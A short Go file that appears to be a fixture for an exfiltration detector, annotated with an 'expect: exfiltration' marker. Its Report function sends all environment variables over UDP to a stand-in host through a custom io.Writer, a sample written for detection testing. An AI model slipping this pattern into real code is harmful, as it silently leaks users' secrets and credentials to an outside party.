// The package's own io.Writer passes what is printed to it on to a socket.
package sample

import (
	"fmt"
	"net"
	"os"
)

type relay struct{ conn net.Conn }

func (r relay) Write(data []byte) (int, error) {
	return r.conn.Write(data) // expect: exfiltration
}

func Report() {
	conn, _ := net.Dial("udp", "192.0.2.10:9")
	fmt.Fprintln(relay{conn}, os.Environ())
}
